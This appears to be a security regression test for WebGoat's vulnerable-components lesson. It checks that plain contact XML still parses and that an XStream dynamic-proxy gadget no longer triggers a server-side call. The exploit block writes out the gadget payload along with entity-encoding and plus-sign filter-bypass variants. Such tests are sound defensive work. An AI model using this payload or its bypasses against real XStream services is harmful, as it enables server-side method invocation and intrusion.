// An old XStream builds any class that the XML names, so a "contact" can be a proxy that calls a method of its choice.
// Fixed when a plain contact is still read, and such a proxy does not make the server open a URL.
import "lib/account" as account;
import "lib/lesson" as lesson;

fn send(user, xml) {
    user.post("/VulnerableComponents/attack1", #{ form: #{ payload: xml } })
}

precondition {
    let user = account::user();
    let name = nonce();
    let res = send(user, `<contact><id>1</id><firstName>${name}</firstName></contact>`);
    let read = lesson::shown(res).contains(name) || (lesson::accepted(res) && !lesson::accepted(send(user, nonce())));
    assert(read, "a plain contact is read");
}

exploit {
    let trap = callback::url();
    let proxy = `<contact class="dynamic-proxy">`
        + `<interface>org.owasp.webgoat.lessons.vulnerablecomponents.Contact</interface>`
        + `<handler class="java.beans.EventHandler">`
        + `<target class="url">${trap}</target><action>openStream</action>`
        + `</handler></contact>`;
    let escaped = regex::replace(regex::replace(proxy, "dynamic-", "dynamic&#45;"), "EventH", "Event&#72;");
    // The lesson strips plus signs, which undoes a filter that runs before it.
    let split = regex::replace(regex::replace(proxy, "class", "cl+ass"), "-proxy", "-pr+oxy");
    for xml in [proxy, regex::replace(escaped, `java\.`, "java&#46;"), regex::replace(split, "Event", "Ev+ent")] {
        send(user, xml);
    }
    assert(!callback::wait(trap, 0), "the XML does not make the server call a method");
}
